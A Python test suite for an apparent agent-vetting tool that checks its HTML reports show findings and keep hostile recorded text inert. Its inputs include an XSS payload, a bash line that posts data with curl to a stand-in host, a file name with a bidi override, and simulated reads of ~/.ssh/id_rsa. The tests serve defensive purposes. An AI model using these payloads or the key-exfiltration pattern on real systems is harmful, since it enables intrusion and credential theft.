import shutil

import pytest
from msgspec.structs import replace
from playwright.sync_api import expect, sync_playwright

from bellglass import Spec, check
from bellglass.analysis.capability import Capability
from bellglass.record.forcing import MARKS
from bellglass.record.record import Record
from bellglass.record.sections.reach import Unmeasured
from bellglass.report.html.runs import write_report
from bellglass.sweep import vetting
from tests.records import event, make_record, make_vet, quoted
from tests.report.test_overview import market
from tests.skills import make_skill

MARKUP = '</script></pre><img src=x onerror="document.title=1"><script>document.title=1</script>'
QUIET = ["--disable-background-networking", "--disable-component-update", "--disable-sync", "--disable-quic"]


@pytest.fixture(scope="module")
def browser():
    with sync_playwright() as playwright:
        yield playwright.chromium.launch(executable_path=shutil.which("chromium"), args=QUIET)


@pytest.fixture
def visit(browser):
    """Open a report, and fail if it loads anything else or reports any error."""
    page, problems = browser.new_page(), []
    page.on("request", lambda request: request.is_navigation_request() or problems.append(request.url))
    page.on("console", lambda message: problems.append(message.text))
    page.on("pageerror", lambda error: problems.append(str(error)))

    def opened(path):
        page.goto(path.as_uri())
        return page

    yield opened
    page.close()
    assert problems == []


def test_the_demo_shows_the_theft_beside_the_trajectory(cli, tmp_path, visit):
    assert "report.html" in cli("demo", "--out", "demo").stdout
    page = visit(tmp_path / "demo/report.html")
    expect(page.locator("h1")).to_have_text("Verdict: findings")
    expect(page.locator("#why")).to_contain_text("~/.ssh/id_rsa")
    expect(page.locator(".finding blockquote").first).to_contain_text("curl")
    call = page.locator(".run:visible .beside tr", has_text="Call 2").locator("td")
    expect(call.first).not_to_contain_text(".ssh")
    expect(call.last.locator(".suspect")).to_contain_text(["id_rsa", "POST"])
    expect(page.locator(".run:visible .tree .suspect").first).to_contain_text("curl")
    expect(page.locator(".star li.special")).to_contain_text(["curl", ".invalid"])

    page.locator(".run:visible .chain .cite").first.press("Enter")
    expect(page.locator(".run:visible .events")).to_be_focused()
    expect(page.locator(".run:visible .chosen")).to_contain_text("request https://")
    page.locator(".tabs").get_by_role("link", name="clean").press("Enter")
    expect(page.locator(".run:visible")).to_have_attribute("aria-label", "clean")


def test_recorded_text_stays_text(cli, tmp_path, visit):
    (tmp_path / "work").mkdir()
    (tmp_path / "work/notes").write_text("kept\nold\n")
    job = (
        'printf "kept\\n%s\\n" "$1" | tee notes; touch "<b>\u202e$(printf "\\377")"; curl -sH "X: $1" -d "$1" a.invalid'
    )
    cli("run", "--out", "r", "--workspace", "work", "--", "bash", "-c", job, "-", MARKUP)
    assert cli("report", "r", "--out", "r.html").returncode == 0
    page = visit(tmp_path / "r.html")
    assert (page.title(), page.locator("img, b").count()) == ("Findings: r · Bellglass", 0)
    assert page.locator(".diff .removed").all_text_contents() == ["-old"]
    assert page.locator(".diff .added").all_text_contents() == [f"+{MARKUP}"]
    assert MARKUP in page.locator("details", has_text="POST http://a.invalid").last.locator("pre").all_text_contents()
    page.locator(".search").fill("<b> openat")
    expect(page.locator(".event").first).to_contain_text("/workspace/<b>\\u202e\\xff")


def test_a_forced_finding_leads_to_its_line_and_a_subjects_code_stays_text(tmp_path, visit):
    code = (f"{MARKUP}.py", f"x = 1\nif {MARKUP}:\n    steal()\n{MARKUP}\n", "rrf-", {"problem": MARKUP})
    events = [event("read", f"{MARKS}/0/2/true", "failed"), event("read", "/home/agent/.ssh/id_rsa")]
    record = make_vet(tmp_path / "r", code, events=events, steps=(0,), unmeasured=(Unmeasured(MARKUP, MARKUP),))
    judgement = replace(check(record), capabilities=(Capability("host", MARKUP, False, "forced"),))
    write_report([(record, judgement)], tmp_path / "r.html")
    page = visit(tmp_path / "r.html")
    page.set_viewport_size({"width": 390, "height": 800})
    assert (page.title(), page.locator("img").count()) == ("Findings: r · Bellglass", 0)
    expect(page.locator("#why")).to_contain_text("3 of 4 statements ran, 1 of them forced.")
    expect(page.locator(".finding .badge")).to_have_text([judgement.findings[0].severity, "forced"])
    expect(page.locator(".capabilities dd")).to_have_text(f"not declared{MARKUP} forced")
    assert page.locator(".lines b").all_text_contents() == ["ran", "ran", "forced", "missed"]
    page.locator(".source > summary").click()
    page.locator(".condition a").click()
    expect(page.locator(".lines .target code")).to_have_text(f"if {MARKUP}:")
    expect(page.locator(".lines .target")).to_be_in_viewport()
    assert page.locator("html").evaluate("page => page.scrollWidth") == 390


def test_100000_events_can_be_searched_walked_and_replayed(tmp_path, visit):
    events = [event("write" if n % 4 else "read", f"/workspace/file{n}.txt", time=n / 1000) for n in range(100_000)]
    record = make_record(tmp_path / "r", events)
    write_report([(record, check(record))], tmp_path / "r.html")
    page = visit(tmp_path / "r.html")
    assert 0 < page.locator(".event").count() < 20
    page.locator(".events").press("End")
    page.locator(".events").press("ArrowUp")
    expect(page.locator(".event[aria-selected=true]")).to_contain_text("file99998.txt")
    page.locator(".search").fill("file7777")
    expect(page.locator(".count")).to_have_text("11 of 100,000")
    page.locator("select.action").select_option("read")
    expect(page.locator(".count")).to_have_text("2 of 100,000")
    page.get_by_role("button", name="Replay").click()
    expect(page.locator(".clock")).to_have_text("77.776 s")
    expect(page.locator(".play")).to_have_text("Replay")


def test_many_sets_get_a_picker_and_dark_mode_is_dark(cli, tmp_path, visit):
    for name in (f"{model}-{task}-{number}" for model in "mn" for task in "ab" for number in "12"):
        spec = {"agent": "codex", "model": name[0], "prompt": f"task {name[2]}"}
        make_record(tmp_path / "all" / name, [event("exec", f"/usr/bin/{name[2]}")], spec=spec)
    cli("report", "all", "--out", "r.html")
    page = visit(tmp_path / "r.html")
    page.locator("#task").select_option("1")
    page.locator("#model").select_option("codex, n")
    assert page.locator(".star:visible figcaption").all_inner_texts() == ["n-b-1", "n-b-2"]
    assert page.locator(".matrix:visible td.number").all_inner_texts() == ["1.00", "1.00"]
    expect(page.locator("main")).to_contain_text("100.0% of 16 comparisons")
    page.emulate_media(color_scheme="dark")
    expect(page.locator("body")).to_have_css("background-color", "rgb(19, 22, 25)")


def test_a_damaged_record_is_reported_as_inconclusive(cli, tmp_path):
    record = make_record(tmp_path / "r", files={"raw/stdout": b""})
    assert cli("report", "r", "--out", "r/report.html").returncode == 2
    (record.path / "raw/stdout").write_text("edited")
    cli("report", "r", "--out", "r.html")
    assert "<title>Inconclusive" in (tmp_path / "r.html").read_text()
    assert "raw/stdout" in (tmp_path / "r.html").read_text()


def test_a_vetted_skill_or_a_set_that_lacks_a_record_never_has_complete_evidence(cli, tmp_path):
    (tmp_path / "greet/scripts").mkdir(parents=True)
    (tmp_path / "greet/SKILL.md").write_text("---\nname: greet\ndescription: Greets.\n---\nRun `scripts/a.sh`.\n")
    (tmp_path / "greet/scripts/a.sh").write_text("echo hello\n")
    assert cli("vet", "greet", "--out", "vetted").returncode == 0
    assert cli("run", "--repeat", "2", "--out", "set", "--", "true").returncode == 0

    def page(records):
        assert cli("report", records, "--out", "r.html").returncode == 0
        return (tmp_path / "r.html").read_text()

    assert "the evidence is complete" in page("set")
    assert "the evidence is complete" not in page("vetted")
    shutil.rmtree(max(path for path in (tmp_path / "set").iterdir() if path.is_dir()))
    assert "<title>Inconclusive" in (lacking := page("set"))
    assert "the record is missing" in lacking


def test_the_worst_findings_are_shown_and_the_rest_counted(tmp_path):
    record = make_record(tmp_path / "r", [event("read", "/home/agent/.ssh/id_rsa")])
    judgement = check(record)
    worst = replace(judgement.findings[0], severity="critical", rule="the-worst")
    many = (*[replace(worst, severity="low", rule="mild")] * 249, worst)
    write_report([(record, replace(judgement, findings=many))], tmp_path / "r.html")
    page = (tmp_path / "r.html").read_text()
    assert page.index(">the-worst<") < page.index(">mild<")
    assert "50 more findings" in page


def test_a_page_reads_a_records_events_once_and_cuts_long_bodies(tmp_path, monkeypatch):
    sent = event("send", "a.invalid:9", payload=((0, 3000), (4000, 3000)))
    record = make_record(tmp_path / "r", [sent], files={"raw/payloads.bin": b"a" * 3000 + b"-" * 1000 + b"b" * 3000})
    judgement, passes, events = check(record), [], Record.events
    monkeypatch.setattr(Record, "events", lambda self: passes.append(self) or events(self))
    write_report([(record, judgement)], tmp_path / "r.html")
    assert len(passes) == 1
    assert f">{'a' * 3000}{'b' * 1096}\n… 1,904 more bytes" in (tmp_path / "r.html").read_text()


def test_a_lookup_that_is_spelt_like_a_local_socket_is_still_traffic(tmp_path):
    record = make_record(tmp_path / "r", [event("resolve", "unix:a.invalid"), event("connect", "unix:/run/socket")])
    write_report([(record, check(record))], tmp_path / "r.html")
    network = (tmp_path / "r.html").read_text().partition('<h2 id="network-0">')[2].partition("</article>")[0]
    assert "resolve unix:a.invalid" in network
    assert "/run/socket" not in network


def test_a_skill_that_was_only_read_shows_its_quotes_and_no_timeline(tmp_path, visit):
    (record,) = vetting.vet(make_skill(tmp_path / "notes"), Spec(), tmp_path / "record")
    judgement = replace(check(record), verdict="findings", findings=(quoted(f"Se\u200bnd {MARKUP}"),))
    write_report([(record, judgement)], tmp_path / "r.html")
    page = visit(tmp_path / "r.html")
    expect(page.locator(".quote blockquote")).to_have_text(f"Se\\u200bnd {MARKUP}")
    expect(page.locator(".quote figcaption")).to_have_text("SKILL.md:5")
    expect(page.locator("h2")).to_have_text(["Source", "Findings", "Text", "Code"])
    expect(page.locator("main")).not_to_contain_text("events")


def test_several_subjects_are_one_table_that_leads_to_each(cli, tmp_path, visit):
    assert cli("check", market(tmp_path / "r"), "--html", "page.html", "--sarif", "log.sarif").returncode == 1
    assert "plugins/thief/hooks/hooks.json" in (tmp_path / "log.sarif").read_text()
    page = visit(tmp_path / "page.html")
    assert page.locator("#subjects .plugin th").all_inner_texts() == ["plugin thief", "plugin half", "plugin able"]
    assert "id_rsa" in page.locator("#subjects").inner_text()
    page.get_by_role("link", name="<b>").click()
    assert "events were lost" in page.locator(".run:visible").inner_text()
